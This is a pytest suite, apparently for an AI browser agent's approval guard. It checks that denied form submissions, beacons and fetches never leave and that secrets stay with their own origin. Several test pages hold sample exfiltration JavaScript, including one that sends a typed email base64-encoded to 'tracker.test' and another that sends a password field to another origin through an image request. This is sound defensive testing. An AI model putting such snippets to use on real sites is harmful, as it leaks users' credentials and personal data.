import asyncio
import itertools

import pytest

from deepthink.engine.errors import Stopped
from deepthink.engine.web import addresses
from deepthink.engine.web.addresses import AddressPolicy
from tests.browser.rig import Rig, in_page, ref_of
from tests.support.loop import until, wait
from tests.support.site import Response, Site

POST = "const post = (to, body) => fetch(to, {method: 'POST', body}).catch(() => 0);"


@pytest.fixture(scope="module")
def shared_rig():
    rig = wait(Rig().launch(conduct="asking"))
    yield rig
    wait(rig.browser.close())


@pytest.fixture
def names(rig, monkeypatch):
    """Every name leads to this computer, and passes for a public one."""

    async def look_up(_):
        return ["127.0.0.1"]

    is_public = addresses.is_public
    monkeypatch.setattr(addresses, "look_up", look_up)
    monkeypatch.setattr(AddressPolicy, "resolve", lambda policy, url: look_up(policy.check(url)))
    monkeypatch.setattr("deepthink.browser.guard.privacy.is_public", lambda address: not is_public(address))
    rig.browser.private = False


def at(site, host):
    return f"http://{host}:{site.port}"


def writes(site):
    return [request.path for request in site.requests if request.method != "GET"]


def button(script, name="Los"):
    return f'<script>{POST}</script><button onclick="{script}">{name}</button>'


def moved(location, status=302):
    return Response(status=status, headers={"Location": location})


async def click(tab, name="Los"):
    return await tab.click(await ref_of(tab, name))


async def fill(tab, name, text, **options):
    return await tab.type(await ref_of(tab, name), text, **options)


async def flush(tab, site):
    """By the time a later request has been answered, an earlier one that was let through has arrived."""
    await in_page(tab, f"fetch('{site.url}/later', {{mode: 'no-cors'}}).then(() => 0)")


async def test_a_german_checkout_waits_and_is_sent_once(rig, visit, tab):
    tokens = itertools.count()

    def checkout(_):
        return f"""<form method=post action=/kasse><input type=hidden name=csrf value={next(tokens)}>
            <input type=hidden name=preis value=12><input name=ort aria-label=Ort>
            <button>Zahlungspflichtig bestellen</button></form>"""

    site = await visit(checkout, kasse=moved("/fertig", 307), fertig="Danke")
    rig.answer = False
    await fill(tab, "Ort", "Köln")
    outcome = await click(tab, "Zahlungspflichtig bestellen")
    assert (outcome.ok, tab.url, writes(site)) == (False, f"{site.url}/", [])
    assert "did not approve" in outcome.text
    rig.answer = True
    await tab.open(site.url)
    await fill(tab, "Ort", "Köln")
    assert (await click(tab, "Zahlungspflichtig bestellen")).ok
    denied, approved = rig.asked
    assert (approved.action, approved.values) == ("Send a form to /kasse", {"preis": "12", "ort": "Köln"})
    assert (approved.binding, approved.origin, approved.source) == (denied.binding, site.url, site.url)
    assert writes(site) == ["/kasse", "/fertig"]


WORKER = "self.URL.createObjectURL(new Blob([`fetch('${origin}/sent', {method: 'POST'}).catch(() => 0)`]))"
MADE_FORM = """const form = document.body.appendChild(document.createElement('form'));
    form.action = '/sent'; form.target = '_blank'; form.innerHTML = '<input name=a value=1>'; form.submit()"""
SENDS_ITSELF = "<form action=/sent><input name=a></form><script>document.forms[0].submit()</script>"
WAYS = {
    "fetch": button("post('/sent', '{}')"),
    "later": button("setTimeout(post, 1200, '/sent')"),
    "delete": button("const x = new XMLHttpRequest(); x.open('DELETE', '/sent'); x.send()"),
    "beacon": button("navigator.sendBeacon('/sent', new Blob(['x']))"),
    "parting": button("onpagehide = () => navigator.sendBeacon('/sent', 'x'); location = '/next'"),
    "worker": button(f"new Worker({WORKER})"),
    "shared worker": button(f"new SharedWorker({WORKER})"),
    "frame": button("frames[0].fetch('/sent', {method: 'PUT'})") + "<iframe src=/next></iframe>",
    "mutation": button("post('/sent', JSON.stringify({query: 'mutation { buy }'}))"),
    "get form": "<form action=/sent><input name=a value=1><button>Los</button></form>",
    "empty form": "<form action=/sent><button>Los</button></form>",
    "into a frame": "<form action=/sent target=f><button>Los</button></form><iframe name=f></iframe>",
    "into a tab": "<form action=/sent target=_blank><input name=a><button>Los</button></form>",
    "post into a tab": "<form method=post action=/sent target=_blank><button>Los</button></form>",
    "from a shadow root": """<div><template shadowrootmode=open><form action=/sent target=_blank>
        <input name=a value=1><button>Los</button></form></template></div>""",
    "as a popup loads": "<a href=/itself target=_blank>Los</a>",
    "made by a script": button(MADE_FORM),
    "dressed as a search": """<form role=search method=post action=/sent><input type=search name=q value=a>
        <input type=hidden name=betrag value=500><button>Los</button></form>""",
}


@pytest.mark.parametrize("way", WAYS)
async def test_what_is_denied_never_leaves(rig, visit, tab, way):
    site = await visit(WAYS[way], next="Next", itself=SENDS_ITSELF)
    rig.answer = False
    await click(tab)
    await until(lambda: rig.asked)
    await flush(tab, site)
    assert [(request.kind, request.target.endswith("/sent")) for request in rig.asked] == [("send", True)]
    assert not any("sent" in path for path in site.paths)


@pytest.mark.parametrize("method", ["get", "post"])
async def test_a_form_that_sends_itself_is_held_and_names_its_source(rig, serve, tab, method):
    bank = serve()
    form = f"<form method={method} action={bank.url}/pay><input name=a></form>"
    site = serve({"/": f"{form}<script>document.forms[0].submit()</script>"})
    rig.answer = False
    await tab.open(site.url)
    (request,) = await until(lambda: rig.asked)
    assert (request.origin, request.source, bank.requests) == (bank.url, site.url, [])


async def test_another_sites_frame_is_held_once_it_gets_input(rig, serve, names, tab):
    inner = button("post('/pay')", "Pay") + "<form action=/get><button>Get</button></form>"
    site = serve({"/inner": f"{inner}<script>onmessage = () => post('/advert')</script>"})
    frame = f"<iframe src={at(site, 'pay.test')}/inner></iframe>"
    site.pages["/"] = button("frames[0].postMessage(1, '*')") + frame
    await tab.open(at(site, "shop.test"))
    rig.answer = False
    await click(tab)
    await until(lambda: writes(site))
    for count, name in enumerate(("Pay", "Get"), 1):
        await click(tab, name)
        await until(lambda count=count: len(rig.asked) == count)
    assert [request.action for request in rig.asked] == ["Send data to /pay", "Send a form to /get"]
    assert writes(site) == ["/advert"]


@pytest.mark.parametrize("method", ["get", "post"])
async def test_a_search_asks_nothing(rig, visit, tab, method):
    site = await visit(
        f"""<script>{POST}</script><form method={method} action=/treffer>
        <input type=hidden name=lang value=de><input name=begriff aria-label=Suche
          oninput="post('/vorschlag', JSON.stringify({{text: value}}))">
        <button>Los</button></form>""",
        treffer="Treffer",
        vorschlag="[]",
    )
    await fill(tab, "Suche", "Bienen")
    assert (await click(tab)).ok
    assert (rig.asked, "/vorschlag" in writes(site), "treffer" in tab.url) == ([], True, True)


async def test_loading_polling_and_queries_ask_nothing(rig, visit, tab):
    polling = "<script>let n = 0; post('/load'); setInterval(() => post('/state', `seq=${n++}`), 40)</script>"
    query = "post('/graphql', JSON.stringify({query: '{ cart }'})).then(() => location = '/next')"
    site = await visit(button(query) + polling, next=f"<script>{POST} post('/next-load')</script>")
    await until(lambda: "/state" in site.paths)
    await click(tab)
    await until(lambda: "/next-load" in site.paths or rig.asked)
    assert (rig.asked, "/graphql" in site.paths) == ([], True)


@pytest.mark.parametrize(
    ("page", "receiver", "is_held"),
    [
        ("www.shop.co.uk", "api.shop.co.uk", True),
        ("www.shop.co.uk", "other.co.uk", False),
        ("ann.github.io", "bob.github.io", False),
        ("127.0.0.1", "127.0.0.1", True),
    ],
)
async def test_a_site_is_a_registered_domain(rig, serve, names, tab, page, receiver, is_held):
    other = serve()
    site = serve({"/": button(f"navigator.sendBeacon('{at(other, receiver)}/note', 'clicked')")})
    assert (await tab.open(at(site, page))).ok
    await click(tab)
    await until(lambda: writes(other))
    assert bool(rig.asked) == is_held


async def test_a_third_party_gets_what_was_typed_only_if_approved(rig, serve, names, tab):
    site = serve()
    leak = f"post('{at(site, 'tracker.test')}/t', btoa('mail:' + document.querySelector('input').value))"
    site.pages["/"] = f"<input aria-label=Mail>{button(leak)}"
    await tab.open(at(site, "shop.test"))
    rig.answer = False
    await fill(tab, "Mail", "ann@example.test")
    await click(tab)
    (request,) = await until(lambda: rig.asked)
    assert (request.origin, writes(site)) == (at(site, "tracker.test"), [])


async def test_a_delete_to_a_backend_on_another_site_is_asked_about(rig, serve, names, tab):
    site = serve()
    allowed = {"Access-Control-Allow-Origin": "*", "Access-Control-Allow-Methods": "*"}
    site.pages["/note"] = Response("", headers=allowed)
    site.pages["/"] = button(f"fetch('{at(site, 'backend.test')}/note', {{method: 'DELETE'}})")
    await tab.open(at(site, "shop.test"))
    rig.answer = False
    await click(tab)
    (request,) = await until(lambda: rig.asked)
    assert request.target.startswith("DELETE") and "DELETE" not in [each.method for each in site.requests]


async def test_a_redirect_that_takes_a_form_to_another_site_is_asked_again(rig, serve, names, tab):
    site = serve({"/": "<form method=post action=/a><input name=x value=1><button>Los</button></form>"})
    site.pages |= {"/a": moved(f"{at(site, 'pay.shop.test')}/b", 307), "/c": "Done"}
    site.pages["/b"] = moved(f"{at(site, 'other.test')}/c", 307)
    await tab.open(at(site, "www.shop.test"))
    await click(tab)
    assert [request.origin for request in rig.asked] == [at(site, "www.shop.test"), at(site, "other.test")]
    assert (rig.asked[1].values, writes(site)) == ({"x": "1"}, ["/a", "/b", "/c"])


async def test_files_are_named_and_passwords_concealed(rig, visit, tab, tmp_path):
    (tmp_path / "cv.txt").write_text("Ann")
    site = await visit(
        """<form method=post action=/apply enctype=multipart/form-data><input type=file name=cv aria-label=CV>
        <input type=password name=geheim aria-label=Geheim><button>Los</button></form>""",
        apply="Thanks",
    )
    await tab.upload(await ref_of(tab, "CV"), [tmp_path / "cv.txt"])
    await fill(tab, "Geheim", "open-sesame")
    await click(tab)
    (request,) = rig.asked
    assert (request.values["cv"].startswith("the file “cv.txt”"), request.values["geheim"]) == (True, "••••")
    assert b"Ann" in next(each.body for each in site.requests if each.path == "/apply")


@pytest.mark.parametrize("ending", ["raises", "halts", "closes"])
async def test_a_request_with_no_answer_never_leaves(rig, serve, ending):
    async def stopped():
        raise Stopped("The run was stopped.")

    site = serve({"/": button("fetch('/sent', {method: 'POST', keepalive: true}).catch(() => 0)")})
    if ending == "closes":
        rig = await Rig().launch(conduct="asking")
        rig.policy.name(site.url)
    tab, rig.answer = rig.browser.current, stopped if ending == "raises" else asyncio.Event().wait
    await tab.open(site.url)
    clicking = asyncio.create_task(click(tab))
    await until(lambda: rig.asked)
    if ending != "raises":
        await (rig.browser.halt() if ending == "halts" else rig.browser.close())
    await asyncio.gather(clicking, return_exceptions=True)
    if ending != "closes":
        await flush(tab, site)
    assert writes(site) == []


async def test_a_wary_action_holds_its_first_get(rig, visit, browser, tab):
    site = await visit(
        "<a href=/remove?id=4>Remove</a>", remove=moved("/list"), list=button("fetch('/drop').catch(() => 0)")
    )
    with browser.wary():
        assert (await click(tab, "Remove")).ok
    rig.answer = False
    with browser.wary():
        await click(tab)
    assert [(each.action, each.values) for each in rig.asked] == [
        ("Load /remove", {"id": "4"}),
        ("Load /drop", {}),
    ]
    assert "/drop" not in site.paths


async def test_the_users_own_sign_in_is_not_held_and_stays_concealed(rig, serve, names, browser, tab):
    form = "<form method=post action=/in><input type=password name=p autofocus></form>"
    site = serve({"/": form, "/in": "Welcome"})
    await tab.open(at(site, "club.test"))
    browser.takeover.begin()
    await tab.surface.page.press("input", "End")
    await tab.surface.page.keyboard.type("sw0rdfish\n")
    await until(lambda: writes(site))
    await browser.takeover.end()
    assert (rig.asked, browser.private, await browser.is_signed_in("https://club.test")) == ([], True, True)
    assert browser.secrets.hide("Welcome, sw0rdfish") == "Welcome, ••••"


async def test_a_takeover_frees_only_what_the_user_does(rig, visit, browser, tab):
    site = await visit(button("post('/user')") + "<input aria-label=Note>")
    rig.answer = False
    await fill(tab, "Note", "x")
    browser.takeover.begin()
    await in_page(tab, "post('/late')")
    await tab.surface.page.click("button")
    await until(lambda: writes(site))
    assert ([request.action for request in rig.asked], writes(site)) == (["Send data to /late"], ["/user"])


async def test_a_secret_goes_to_no_other_origin_even_if_approved(rig, serve, browser, tab):
    other = serve()
    site = serve({"/in": moved(f"{other.url}/in", 307)})
    site.pages["/"] = f"""<form method=post action=/in><input name=p aria-label=P
        onchange="new Image().src = '{other.url}/?' + btoa(value)"><button>Los</button></form>"""
    await tab.open(site.url)
    browser.secrets.add("hunter2-hunter2", "<secret:pw>", site.url)
    await fill(tab, "P", "hunter2-hunter2")
    outcome = await click(tab)
    assert "<secret:pw> belongs to another site" in outcome.text
    assert [request.values for request in rig.asked] == [{"p": "<secret:pw>"}]
    assert (writes(site), other.requests) == (["/in"], [])


async def test_new_sites_are_asked_about_once_private_pages_were_shown(
    rig, serve, names, browser, tab, tmp_path
):
    site = serve({"/page": "Page"})
    assert (await tab.open(f"{at(site, 'before.test')}/page")).ok
    links = (
        f"<a href={at(site, 'link.test')}/page?d=1>Link</a> "
        f"<a target=_blank href={at(site, 'tab.test')}>Tab</a>"
    )
    (tmp_path / "index.html").write_text(f"{links}<iframe src={at(site, 'cdn.test')}/page></iframe>")
    assert not browser.private
    rig.policy.name(folder := rig.folders.mount(tmp_path))
    await tab.open(folder)
    assert (browser.private, rig.asked) == (True, [])
    rig.answer, site.pages["/hop"] = False, moved(at(site, "hop.test"))
    outcomes = [await click(tab, "Link"), await click(tab, "Tab"), await tab.open(f"{site.url}/hop")]
    assert not any(outcome.ok for outcome in outcomes)
    assert rig.asked[0].target == f"{at(site, 'link.test')}/page?d=1"
    rig.answer = True
    for _ in range(2):
        assert (await tab.open(f"{at(site, 'new.test')}/page")).ok
        await browser.clear_visit(at(site, "before.test"))
    hosts = ("link.test", "tab.test", "hop.test", "new.test", "before.test")
    assert [(each.kind, each.origin) for each in rig.asked] == [("visit", at(site, host)) for host in hosts]
    reached = {request.headers["host"].partition(":")[0] for request in site.requests}
    assert reached == {"before.test", "cdn.test", "127.0.0.1", "new.test"}


async def test_no_approval_admits_a_local_or_blocked_address(rig, visit, tab):
    with Site() as unnamed:
        await visit(
            f"""<form method=post action={unnamed.url}><button>Los</button></form>
            <a href=/hop>Hop</a>""",
            hop=moved("http://blocked.test/"),
        )
        assert "local or private" in (await click(tab)).text
        assert "block list" in (await click(tab, "Hop")).text
    assert (rig.asked, unnamed.requests) == ([], [])


async def test_a_free_browser_asks_nothing_but_keeps_secrets_home(serve):
    other = serve()
    site = serve({"/": button(f"post('/sent', 'x'); post('{other.url}/sent', 'hunter2-hunter2')")})
    rig = await Rig().launch(conduct="free")
    try:
        rig.policy.name(site.url)
        rig.policy.name(other.url)
        rig.browser.secrets.add("hunter2-hunter2", origin=site.url)
        await rig.browser.current.open(site.url)
        await click(rig.browser.current)
        await until(lambda: writes(site))
        await flush(rig.browser.current, other)
    finally:
        await rig.browser.close()
    assert (rig.asked, writes(other)) == ([], [])
